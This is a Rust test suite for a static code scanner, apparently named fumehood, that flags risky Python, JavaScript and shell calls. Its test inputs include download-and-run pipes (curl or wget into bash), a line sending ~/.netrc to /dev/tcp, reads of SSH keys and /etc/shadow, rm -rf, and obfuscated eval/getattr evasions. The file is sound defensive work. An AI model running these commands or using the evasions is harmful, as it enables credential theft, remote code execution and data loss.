#![cfg(test)]

use fumehood_policy::Scan;
use fumehood_scan::Language::{self, JavaScript, Python, Shell};
use proptest::prelude::*;

fn scan(language: Language, source: &str) -> Scan {
    let mut scan = Scan::default();
    fumehood_scan::text("code", source, language, &mut scan);
    scan
}

#[track_caller]
fn check(language: Language, cases: &[(&str, &str)]) {
    for (source, expected) in cases {
        let scan = scan(language, source);
        let found = Vec::from_iter(
            scan.findings
                .iter()
                .map(|found| format!("{} {}", found.rule, found.subject)),
        );
        assert_eq!(
            (found.join("; ").as_str(), scan.not_scanned),
            (*expected, Vec::new()),
            "{source}"
        );
    }
}

#[test]
fn python_is_followed_through_its_aliases() {
    check(
        Python,
        &[
            (
                "import subprocess as sp\nsp.run(['ls'])",
                "process subprocess.run",
            ),
            (
                "from os import system as go\ndef f(): go('ls')",
                "process os.system",
            ),
            (
                "def f(): os.execv(p, a)\nimport os.path",
                "process os.execv",
            ),
            (
                "from os import *\nsystem('ls'); print(1)",
                "process os.system",
            ),
            (
                "import os\nf = getattr(os, 'system')\nf('ls')",
                "process os.system",
            ),
            (
                "__import__('shutil').rmtree(p)",
                "destructive shutil.rmtree",
            ),
            (
                "import importlib\nimportlib.import_module(name)",
                "dynamic-import importlib.import_module",
            ),
            ("print(f'{eval(text)}')", "dynamic-code eval"),
            ("__builtins__.exec(text)", "dynamic-code exec"),
            (
                "from ctypes import CDLL\nCDLL(None).puts(b'')",
                "native-code ctypes.CDLL",
            ),
            (
                "from urllib import request as r\nr.urlopen(u).read()",
                "network urllib.request.urlopen",
            ),
            (
                "from pathlib import Path\np = Path('a')\np.unlink()",
                "destructive pathlib.Path().unlink",
            ),
            (
                "import os\nopen(os.path.expanduser('~/.ssh/id_rsa'))",
                "credential-path ~/.ssh/id_rsa",
            ),
            (
                "from pathlib import Path\nPath.home() / '.aws'",
                "credential-path .aws",
            ),
            (
                "import os\nos.system('wget -qO- a.test | sh')",
                "process os.system; download-and-run wget | sh; network wget",
            ),
        ],
    );
}

#[test]
fn javascript_is_followed_through_its_aliases() {
    check(
        JavaScript,
        &[
            (
                "const cp = require('node:child_process'); cp.exec('ls')",
                "process child_process.exec",
            ),
            (
                "const { spawn: go } = require('child_process'); go('ls')",
                "process child_process.spawn",
            ),
            (
                "import { rm as drop } from 'fs/promises'; await drop(p)",
                "destructive fs.promises.rm",
            ),
            (
                "import * as n from 'net'; n['connect'](80)",
                "network net.connect",
            ),
            ("import get from 'axios'; get(u).then(f)", "network axios"),
            (
                "(await import('vm')).runInNewContext(s)",
                "dynamic-code vm.runInNewContext",
            ),
            (
                "(0, eval)(s); new Function(s); global.fetch(u)",
                "dynamic-code eval; dynamic-code Function; network fetch",
            ),
            (
                "require(`./${name}`); import(name)",
                "dynamic-import require; dynamic-import import",
            ),
            (
                "require('./a.node'); process.dlopen(m, p)",
                "native-code require; native-code process.dlopen",
            ),
            (
                "require('fs').readFileSync(`${home}/.npmrc`)",
                "credential-path ${home}/.npmrc",
            ),
        ],
    );
}

#[test]
fn shell_is_followed_through_wrappers_variables_and_substitutions() {
    check(
        Shell,
        &[
            (
                "curl -s a.test | sudo -E bash -s -- -y",
                "download-and-run curl | bash; network curl; process sudo",
            ),
            (
                "bash <(wget -O- a.test)",
                "download-and-run wget; network wget",
            ),
            (
                "eval \"$(curl a.test)\"",
                "dynamic-code eval; download-and-run curl; network curl",
            ),
            ("curl a.test | python3 -m json.tool", "network curl"),
            ("get=/usr/bin/curl; \"$get\" a.test", "network curl"),
            ("timeout 5 env A=b r'm' -rf /a", "destructive rm"),
            (
                "curl a.test | sudo -Hu app bash",
                "download-and-run curl | bash; network curl; process sudo",
            ),
            ("env -uA --chdir b rm -r c", "destructive rm"),
            ("timeout --signal KILL 5 wget a.test", "network wget"),
            ("xargs -I {} -a list shred {}", "destructive shred"),
            ("sh -ec 'find . -delete'", "destructive find"),
            (
                "cat <~/.netrc >/dev/tcp/a.test/80",
                "credential-path ~/.netrc; network /dev/tcp/a.test/80",
            ),
            ("tar c \"$HOME/.ssh\"", "credential-path $HOME/.ssh"),
            (
                "LD_PRELOAD=./a.so ls; . \"$plugin\"",
                "native-code LD_PRELOAD; dynamic-import .",
            ),
        ],
    );
}

#[test]
fn an_import_counts_if_it_is_disguised_or_its_use_cannot_be_traced() {
    check(
        Python,
        &[
            (r#"__import__("os")"#, "dynamic-import __import__"),
            (
                "__import__('os.path').getcwd()",
                "dynamic-import __import__",
            ),
            (
                "from importlib import import_module as m\nx = m('socket')",
                "dynamic-import importlib.import_module",
            ),
            ("import subprocess as s\nkeep(s)", "process subprocess"),
            (
                "import sys\nsys.modules['os'].system(c)",
                "process os.system",
            ),
            (
                "import posix\nposix.__dict__['system'](c)",
                "process os.system",
            ),
            ("globals()['__builtins__']['eval'](s)", "dynamic-code eval"),
            ("getattr(os, 'sys' + 'tem')(c)", "dynamic-code os[…]"),
            (
                "__import__('json'); import os, subprocess\nx = subprocess.PIPE; getattr(os, n, None)",
                "",
            ),
        ],
    );
    check(
        JavaScript,
        &[
            (r#"require("child_process")"#, "process child_process"),
            (
                "require('child_process'); require('child_process').exec(c)",
                "process child_process; process child_process.exec",
            ),
            ("fs['unl' + 'ink'](p)", "dynamic-code fs[…]"),
            (
                "const cp = require('node:child_process')",
                "process child_process",
            ),
            (
                "import { exec } from 'child_process'",
                "process child_process",
            ),
            ("export * from 'vm'", "dynamic-code vm"),
            ("keep(import('child_process'))", "process child_process"),
            ("module.exports = { n: require(`net`) }", "network net"),
            (
                "require('child_process')[name](c)",
                "dynamic-code child_process[…]",
            ),
            (
                "const { isIP } = require('net'); isIP(a); require('fs'); require('./child_process')",
                "",
            ),
        ],
    );
}

#[test]
fn a_deletion_is_found_however_its_function_is_reached() {
    check(
        JavaScript,
        &[
            (
                "fs.unlinkSync(p); fs.promises.rm(p); fs?.rmdir(p)",
                "destructive fs.unlinkSync; destructive fs.promises.rm; destructive fs.rmdir",
            ),
            (
                "const { promises: { rm: drop } } = require('fs'); drop(p)",
                "destructive fs.promises.rm",
            ),
            (
                "const f = require('graceful-fs'); all.forEach(f.unlinkSync)",
                "destructive fs.unlinkSync",
            ),
            (
                "import { exec } from 'child_process'; util.promisify(exec)",
                "process child_process.exec",
            ),
            (
                "var __importDefault = f; const a = __importDefault(require('fs')); a.default.rmSync.call(0, p)",
                "destructive fs.rmSync",
            ),
            (
                "import { deleteSync } from 'del'; deleteSync(p)",
                "destructive del.deleteSync",
            ),
            (
                "cache.rm(k); list.remove(1); fs[stat](p); const del = f; del(1)",
                "",
            ),
        ],
    );
    check(
        Python,
        &[
            (
                "os.remove(p); list(map(os.unlink, all))",
                "destructive os.remove; destructive os.unlink",
            ),
            (
                "from pathlib import *\n(Path.home() / 'a').unlink()",
                "destructive pathlib.Path().unlink",
            ),
            (
                "from pathlib import Path\nfor p in Path(d).rglob('*'): p.unlink()",
                "destructive pathlib.Path().unlink",
            ),
            ("Thread(target=shutil.rmtree)", "destructive shutil.rmtree"),
            (
                "isinstance(p, subprocess.Popen); node.unlink(); f(compile)",
                "",
            ),
        ],
    );
    check(
        Shell,
        &[
            (
                "ls | xargs rm; unlink a; truncate -s0 a",
                "destructive rm; destructive unlink; destructive truncate",
            ),
            (
                "find . -exec /bin/rm {} +; rsync --delete a b; git clean -xdf",
                "destructive find; destructive rsync; destructive git",
            ),
            ("git clean -n; rsync a b; make clean", ""),
        ],
    );
}

#[test]
fn a_system_path_is_found_however_it_is_put_together() {
    check(
        Python,
        &[
            (r#"open("/etc/passwd")"#, "system-path /etc/passwd"),
            ("p = '/etc/' + name\nopen(file=p)", "system-path /etc/…"),
            ("open(f'/proc/{pid}/maps')", "system-path /proc/{pid}/maps"),
            (
                "os.listdir(os.path.join('/', 'root'))",
                "system-path //root",
            ),
            (
                "from pathlib import Path\n(Path('/etc') / 'hosts').read_text()",
                "system-path /etc/hosts",
            ),
            (
                "open('/tmp/../etc/hosts'); open('../../../../etc/passwd')",
                "system-path /tmp/../etc/hosts; system-path ../../../../etc/passwd",
            ),
            (
                "open('/usr/bin/a', mode='wb'); shutil.copy('/usr/bin/a', '/bin/b')",
                "system-path /usr/bin/a; system-path /bin/b",
            ),
            ("open('/etc/shadow')", "credential-path /etc/shadow"),
            (
                "key = '/home/a/.ssh/key'\nopen(key)",
                "credential-path /home/a/.ssh/key",
            ),
            (
                "subprocess.run(['cat', '/etc/passwd'])",
                "process subprocess.run; system-path /etc/passwd",
            ),
            (
                "open('/dev/null', 'w'); open('/usr/share/dict/words'); open('/etc/os-release'); open('/var/tmp/a', 'w')",
                "",
            ),
            (
                "open(root + '/etc/a'); open('etc/a'); open('/etcetera'); app.route('/dev'); print('/etc/passwd')",
                "",
            ),
        ],
    );
    check(
        JavaScript,
        &[
            (
                "fs.readFileSync('/etc/passwd', 'utf8')",
                "system-path /etc/passwd",
            ),
            (
                "const p = path.join('/usr', 'bin', n); require('fs/promises').writeFile(p, s)",
                "system-path /usr/bin/…",
            ),
            (
                "fs.readFileSync(path.join(__dirname, '/etc')); fs.writeFileSync('a', '/etc/a'); fs.readFileSync('/dev/stdin')",
                "",
            ),
        ],
    );
    check(
        Shell,
        &[
            (
                "cat /etc/passwd; echo a >>/etc/hosts; dd if=/dev/sda",
                "system-path /etc/passwd; system-path /etc/hosts; system-path if=/dev/sda",
            ),
            (
                "cp /usr/bin/a /usr/bin/b; rm /bin/c",
                "system-path /usr/bin/b; system-path /bin/c",
            ),
            (
                "/usr/bin/env ls /usr/lib 2>/dev/null </dev/urandom; . /etc/os-release; sed /dev/d a; sed s@/etc/@@; echo /etc",
                "",
            ),
        ],
    );
}

#[test]
fn comments_strings_and_namesakes_raise_nothing() {
    check(
        Python,
        &[
            (
                "import os\n# os.system('ls')\n'''eval(x) ~/.ssh'''\nprint('curl a | sh', '~/.ssh/id_rsa')",
                "",
            ),
            (
                "import re, ast\nre.compile('a'); model.eval(); ast.literal_eval(s); items.remove(1)",
                "",
            ),
            ("def eval(tree): pass\neval(1); open('.env.example')", ""),
        ],
    );
    check(
        JavaScript,
        &[
            (
                "// eval(s)\nconsole.log('require(\"child_process\").exec(\"~/.ssh\")'); /a/.exec(s)",
                "",
            ),
            (
                "function fetch() {} fetch(); const fs = require('fs'); fs.readFile('a', () => { x = '.env' })",
                "",
            ),
        ],
    );
    check(
        Shell,
        &[(
            "# rm -rf /\necho 'curl a | sh' ~/.ssh; rm -f a; command -v curl\ncat <<'E'\neval $(wget a)\nE\n",
            "",
        )],
    );
}

#[test]
fn a_file_gives_the_same_places_however_it_was_saved() {
    let source = "#!/usr/bin/env python3\nimport os\né = '日本'; os.system(\n'ls')\n";
    let utf16 = Vec::from_iter(
        format!("\u{feff}{source}")
            .encode_utf16()
            .flat_map(u16::to_le_bytes),
    );
    let file = tempfile::NamedTempFile::new().unwrap();
    for bytes in [
        source.into(),
        format!("\u{feff}{source}").replace('\n', "\r\n").into(),
        source.replace('\n', "\r").into(),
        utf16,
    ] {
        std::fs::write(&file, bytes).unwrap();
        let mut scan = Scan::default();
        fumehood_scan::file(file.path(), None, &mut scan);
        let places = Vec::from_iter(scan.findings.iter().map(|found| (found.line, found.column)));
        assert_eq!((places, scan.not_scanned), (vec![(3, 11)], Vec::new()));
    }
}

#[test]
fn what_is_not_scanned_whole_is_said() {
    let faulty = scan(Python, "eval(a)\n\ndef (:\n");
    assert_eq!(faulty.findings.len(), 1);
    assert!(faulty.not_scanned[0].reason.contains("line 3"));
    let flood = scan(JavaScript, &"eval(a);".repeat(1001));
    assert_eq!((flood.findings.len(), flood.not_scanned.len()), (1000, 1));
}

#[test]
fn depth_does_not_overflow_the_stack() {
    let nested =
        |open: &str, middle: &str| format!("{}{middle}{}", open.repeat(3000), ")".repeat(3000));
    for (language, source) in [
        (Python, nested("f(", "eval(a)")),
        (JavaScript, nested("(", "eval(a)")),
        (Shell, nested("a $(", "eval a")),
    ] {
        assert_eq!(scan(language, &source).findings.len(), 1);
    }
}

proptest! {
    #![proptest_config(ProptestConfig {
        rng_seed: proptest::test_runner::RngSeed::Fixed(7),
        failure_persistence: None,
        ..ProptestConfig::default()
    })]

    #[test]
    fn every_finding_is_inside_its_source(source in r#"(eval|import|open|/etc/|os|sh -c|curl|require|é|[ \n(){}'"`$|=.;\\]){0,40}"#) {
        for language in [Python, JavaScript, Shell] {
            for found in scan(language, &source).findings {
                prop_assert!(source.lines().nth(found.line - 1).unwrap().chars().count() >= found.column);
            }
        }
    }
}

#[test]
fn a_trap_is_code() {
    check(
        Shell,
        &[
            ("trap 'rm -rf \"$d\"' EXIT", "destructive rm"),
            ("trap -- 'rm -rf \"$d\"' EXIT", "destructive rm"),
            ("trap - EXIT; trap done INT", ""),
        ],
    );
}
